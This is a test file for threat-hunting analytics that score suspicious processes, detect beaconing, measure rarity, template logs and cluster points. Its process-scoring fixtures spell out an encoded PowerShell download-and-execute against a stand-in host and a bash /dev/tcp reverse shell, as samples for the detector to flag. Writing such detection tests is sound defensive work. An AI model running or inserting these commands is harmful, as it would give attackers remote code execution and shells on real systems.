import { describe, expect, test } from 'vitest';
import { seededRandom } from '../../../src/analytics/random.ts';
import { applied, encodedCommand, openHunt, range, rowsOf, timeAt } from './support.ts';

describe('suspicious-process-scoring', () => {
  const process = (name, parent, folder, command_line = name) => ({
    name,
    command_line,
    'parent_ref.name': parent,
    'binary_ref.parent_directory_ref.path': folder,
  });
  const SYSTEM = 'C:\\Windows\\System32';
  const usual = range(20).flatMap(() => [
    process('svchost.exe', 'services.exe', SYSTEM),
    process('powershell.exe', 'explorer.exe', SYSTEM),
    process('curl', 'bash', '/usr/bin'),
    process('bash', 'sshd', '/usr/bin'),
  ]);

  test.each([
    [
      process(
        'powershell.exe',
        'WINWORD.EXE',
        SYSTEM,
        `powershell -enc ${encodedCommand('iex (iwr http://bad.example)')}`,
      ),
      100,
      'encoded command line; downloads; runs what it fetched or decoded; unusual parent: winword',
    ],
    [
      process('svchost.exe', 'cmd.exe', 'C:\\Users\\Public'),
      70,
      'unusual parent: cmd; unusual folder for a system name: C:\\Users\\Public',
    ],
    [process('miner', 'bash', '/dev/shm'), 35, 'unusual folder: /dev/shm; rare: 1 of 81 processes'],
    [
      process('bash', 'sshd', '/usr/bin', 'bash -i >& /dev/tcp/203.0.113.5/4444 0>&1'),
      40,
      'opens a shell over the network',
    ],
    [process('curl', 'vim', '/usr/bin'), 15, 'unusual parent: vim'],
    [process('svchost.exe', 'services.exe', 'C:\\WINDOWS\\SysWOW64'), 0, null],
    [
      process(
        'powershell.exe',
        'explorer.exe',
        SYSTEM,
        'powershell -ExecutionPolicy Bypass -File encode.ps1',
      ),
      0,
      null,
    ],
    [process('curl', 'bash', '/usr/bin', 'curl http://localhost:8080/health | sha256sum'), 0, null],
    [process('bash', 'sshd', '/tmpl/bin'), 0, null],
  ])('scores %o', async (planted, score, reasons) => {
    const { column } = await applied('process', [planted, ...usual], 'APPLY suspicious-process-scoring ON v');
    expect([column('x_suspicious_score')[0], column('x_suspicious_reasons')[0]]).toEqual([score, reasons]);
    expect(new Set(column('x_suspicious_score').slice(1))).toEqual(new Set([0]));
  });
});

describe('beaconing', () => {
  const random = seededRandom(7);
  const series = (count, gap) => {
    let time = 0;
    return range(count).map((index) => (time += gap(index)));
  };
  const connections = (destination, times) =>
    times.map((time, port) => ({
      'src_ref.value': '192.0.2.1',
      'dst_ref.value': destination,
      src_port: port,
      start: timeAt(time),
    }));
  const jittered = (period, share) => () => period * (1 + share * (2 * random() - 1));
  const exponential = (mean) => () => -mean * Math.log(1 - random());

  test.each([
    ['an exact timer', series(60, () => 300), 300, 0.95],
    ['20% jitter', series(100, jittered(60, 0.2)), 60, 0.85],
    ['33% jitter', series(100, jittered(45, 0.33)), 45, 0.65],
    [
      'jitter and a fifth of the beats missed',
      series(150, jittered(60, 0.1)).filter(() => random() > 0.2),
      60,
      0.8,
    ],
    ['half of the beats missed', series(200, () => 60).filter(() => random() > 0.5), 60, 0.65],
    ['a night switched off', series(100, (index) => (index === 50 ? 40_000 : 120)), 120, 0.9],
    [
      'three connections a beat',
      series(40, () => 600).flatMap((time) => [time, time + 0.2, time + 1]),
      600,
      0.9,
    ],
  ])('finds %s', async (_, times, period, atLeast) => {
    const { rows } = await applied(
      'network-traffic',
      connections('203.0.113.1', times),
      'APPLY beaconing ON v',
    );
    expect(rows[0].x_beacon_score).toBeGreaterThan(atLeast);
    expect(Math.abs(rows[0].x_beacon_period / period - 1)).toBeLessThan(0.05);
  });

  test('scores look-alikes low, each pair by itself', async () => {
    const lookAlikes = [
      ...range(40).map(() => series(30, exponential(60))),
      series(600, exponential(0.5)).map(Math.floor),
      series(600, exponential(4)).map(Math.floor),
      series(200, (index) => (index % 20 === 0 ? 3000 * random() : 1)),
      series(4, () => 60),
    ];
    const traffic = lookAlikes.flatMap((times, index) => connections(`203.0.113.${index}`, times));
    const scores = (await applied('network-traffic', traffic, 'APPLY beaconing ON v')).column(
      'x_beacon_score',
    );
    expect(scores).not.toContain(null);
    expect(Math.max(...scores)).toBeLessThan(0.4);
  });
});

const request = (client, second, path = '/') =>
  `${client} - - [06/Jan/2025:10:${String(second).padStart(2, '0')}:00 +0000] "GET ${path} HTTP/1.1" 200 5 "-" "-"\n`;

test('beaconing times the traffic of a log by its records', async () => {
  const hunt = await openHunt({
    'access.log': range(30)
      .map((minute) => request('203.0.113.1', minute * 2))
      .join(''),
  });
  expect(
    await rowsOf(
      hunt,
      'n = GET network-traffic APPLY beaconing ON n DISP n ATTR x_beacon_period, x_beacon_count',
    ),
  ).toEqual([[120, 30]]);
});

describe('rarity', () => {
  const LOG = {
    'access.log': [
      ...range(9).map((minute) => request('192.0.2.1', minute, minute ? '/' : '/once')),
      request('192.0.2.2', 30),
    ].join(''),
  };

  test('counts an address once for each record', async () => {
    const code =
      'a = GET ipv4-addr APPLY rarity ON a DISP a ATTR value, x_rarity, x_rarity_count SORT BY x_rarity';
    expect(await rowsOf(await openHunt(LOG), code)).toEqual([
      ['192.0.2.2', 1, 1],
      ['192.0.2.1', 0.046, 9],
    ]);
  });

  test.each([
    ['case', 9],
    ['variable', 1],
  ])('a value that is alone in its variable counts in the %s', async (scope, count) => {
    const code = `e = GET x-oca-event WHERE url_ref.value = '/once'
      APPLY rarity ON e WITH attribute=network_ref.src_ref.value, scope=${scope} DISP e ATTR x_rarity_count`;
    expect(await rowsOf(await openHunt(LOG), code)).toEqual([[count]]);
  });
});

describe('templates', () => {
  const USERS = ['deploy', 'backup', 'root', 'shop', 'admin', 'guest'];

  test('blanks what varies, and keeps apart lines that differ in meaning', async () => {
    const lines = [
      ...range(60).map((n) => `Failed password for ${USERS[n % 6]} from 203.0.113.${n} port ${4000 + n}`),
      ...USERS.map((user) => `home of ${user} moved to /srv/${user} today`),
      'Accepted password for root from 203.0.113.9 port 4242',
      'segfault at 7f3a00 in libc',
    ];
    const { hunt } = await applied(
      'x-oca-event',
      lines.map((message) => ({ message })),
      'APPLY templates ON v',
    );
    expect(await rowsOf(hunt, 'DISP v ATTR x_template, x_template_count SORT BY x_template ASC')).toEqual([
      ['Accepted password for root from <*> port <*>', 1],
      ['Failed password for <*> from <*> port <*>', 60],
      ['home of <*> moved to <*> today', 6],
      ['segfault at <*> in libc', 1],
    ]);
  });

  test('makes the odd line of a log stand out', async () => {
    const line = (n, message) => `2025-01-06T10:00:${10 + n}+00:00 web-01 shop[${n + 100}]: ${message}\n`;
    const log =
      range(30)
        .map((n) => line(n, `order ${n} paid by ${USERS[n % 6]}`))
        .join('') + line(31, 'debug console was opened remotely');
    const code =
      'e = GET x-oca-event APPLY templates ON e DISP e WHERE x_template_count < 30 ATTR x_template';
    expect(await rowsOf(await openHunt({ syslog: log }), code)).toEqual([
      [expect.stringContaining('debug console was opened remotely')],
    ]);
  });
});

describe('scikit-learn-clustering', () => {
  const random = seededRandom(3);
  const blob = (count, x, y) => range(count).map(() => ({ x: x + random() * 4, y: y + random() * 4 }));
  const points = [...blob(60, 0, 0), ...blob(40, 50, 0), ...blob(20, 0, 50)];
  const groups = [...Array(60).fill(0), ...Array(40).fill(1), ...Array(20).fill(2)];
  const clusters = async (rows, given) =>
    (await applied('x-point', rows, `APPLY scikit-learn-clustering ON v WITH ${given}`)).column('cluster');

  test('kmeans finds planted groups, the largest first', async () => {
    expect(await clusters([...points, { x: 1 }], 'method=kmeans, n_clusters=3, columns=x,y')).toEqual([
      ...groups,
      null,
    ]);
  });

  test('dbscan leaves out the outlier, and follows a chain', async () => {
    const chain = range(10).flatMap((step) => [{ x: 100 + step * 2, y: -7 }]);
    const found = await clusters(
      [...points, { x: 25, y: 25 }, ...chain],
      'method=dbscan, eps=3, min_samples=3, columns=[x, y]',
    );
    expect(found).toEqual([...groups, -1, ...Array(10).fill(3)]);
  });

  test('gives the same clusters whatever the order of the rows', async () => {
    const given = "columns='x,y', scale=true";
    expect((await clusters(points.toReversed(), given)).toReversed()).toEqual(await clusters(points, given));
  });
});
